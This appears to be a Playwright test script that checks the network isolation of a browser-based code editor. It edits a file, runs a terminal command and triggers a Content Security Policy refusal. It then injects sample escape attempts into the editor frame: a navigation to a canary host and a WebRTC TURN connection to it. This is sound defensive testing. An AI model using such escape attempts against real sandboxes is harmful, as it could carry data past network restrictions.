// Opens the editor at the address in argv, and uses it as a person would. Prints what it sees.
import { chromium } from "playwright-core";

const [url, executablePath, mode, canary] = process.argv.slice(-4);
// No name but localhost's resolves, so the browser sends nothing beyond loopback.
const args = ["--disable-background-networking", "--host-resolver-rules=MAP *.localhost 127.0.0.1, MAP * ~NOTFOUND, EXCLUDE 127.0.0.1"];
if (mode === "strict") args.push("--disable-features=ConnectionAllowlists");
const browser = await chromium.launch({ executablePath, args });
const context = await browser.newContext();
context.setDefaultTimeout(120_000);
const page = await context.newPage();
page.on("download", () => console.log("a download"));
await page.goto(url);
const editor = page.frameLocator("iframe");

await editor.getByRole("treeitem", { name: "notes.txt" }).click();
await editor.locator(".view-line", { hasText: "first" }).click();
await page.keyboard.type(` typed-in-${mode}-mode`);
await page.keyboard.press("Control+s");
await editor.locator(".tab.dirty").waitFor({ state: "detached" });
await page.keyboard.press("Control+`");
await editor.locator(".terminal-wrapper .xterm").click();
await page.keyboard.type(`touch terminal-${mode}\n`);
await editor.getByRole("treeitem", { name: `terminal-${mode}` }).waitFor();

const isWebview = (message) => message.location().url.includes("/webview/") && message.text().includes("Content Security Policy");
const refused = page.waitForEvent("console", isWebview);
await editor.getByRole("button", { name: "Attack" }).click();
await refused;
if (mode === "full") await editor.locator(".statusbar-item", { hasText: "attempted" }).waitFor();
console.log(`${page.frames()[1].url()} ${await editor.locator(".statusbar").innerText()}`);
console.log(`${context.pages().length} page, at ${new URL(page.url()).host}`);

// An extension's script could do these too. Each ends the page: Chromium answers WebRTC by closing the renderer.
const attacks = [
    `location = "http://${canary}/itself"`,
    `const peer = new RTCPeerConnection({ iceServers: [{ urls: "turn:${canary}?transport=tcp", username: "a", credential: "a" }] });
    peer.createDataChannel("a");
    peer.setLocalDescription()`,
];
for (const attack of mode === "full" ? attacks : []) {
    await page.reload();
    await editor.locator(".monaco-workbench").waitFor();
    await page.frames()[1].evaluate(`${attack}; 0`).catch(() => {});
    await page.waitForTimeout(1500).catch(() => {});
}
await browser.close();
